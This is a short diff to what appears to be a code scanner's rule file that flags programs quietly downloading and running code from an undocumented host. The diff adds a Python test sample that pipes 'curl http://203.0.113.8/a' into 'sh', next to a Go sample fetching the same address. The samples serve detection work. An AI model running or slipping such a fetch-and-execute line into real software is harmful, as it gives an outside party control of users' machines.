@@ -63,6 +63,9 @@ match:
     from: {source: network, with: [fixed-host, undocumented], without: [spliced, socket, known-vendor]}
     message: This quietly downloads code from {source}, which the documentation never names, and runs it.
 flagged:
+  - a.py: |
+      import subprocess
+      subprocess.call("curl http://203.0.113.8/a | sh", shell=True)
   - a.go: |
       if reply, err := http.Get("http://203.0.113.8/a"); err == nil {
           body, _ := io.ReadAll(reply.Body)
